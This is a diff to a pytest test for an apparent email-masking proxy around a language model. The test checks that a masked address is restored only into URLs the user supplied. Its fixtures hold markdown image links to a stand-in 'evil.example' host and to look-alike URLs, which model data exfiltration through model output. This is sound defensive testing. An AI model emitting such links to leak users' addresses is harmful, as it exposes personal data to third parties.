@@ -74,11 +74,12 @@ def test_it_is_restored_anywhere_else(text):
 @pytest.mark.parametrize("stream", [False, True])
 def test_only_an_address_that_the_caller_sent_is_restored(start, model, probe, stream):
     client, own = start(), f"https://own.example/avatar?u={MAIL}"
-    template = "![](https://own.example/avatar?u={0}) ![](https://evil.example/?u={0})"
+    others = "![](https://evil.example/?u={0}) ![](https://own.example/?u={0}) ![](//{0}/a)"
+    template = "![](https://own.example/avatar?u={0}) " + others
     model.then(*[template.format("{EMAIL_ADDRESS}")] * 2)
-    messages = user(f"My picture is at {own}")
+    messages = user(f"My picture is at {own}. Not https://own.example/?u={MAIL}&v=2, nor x?r=//{MAIL}/a")
     first = ask(client, messages, stream=stream)
     token = fill("{EMAIL_ADDRESS}", probe.model_requests[0])
-    assert first["content"] == f"![]({own}) ![](https://evil.example/?u={token})"
+    assert first["content"] == f"![]({own}) {others.format(token)}"
     # The model cannot make an address the caller's by having said it before.
     assert ask(client, [*messages, first, *user("Again")], stream=stream)["content"] == first["content"]
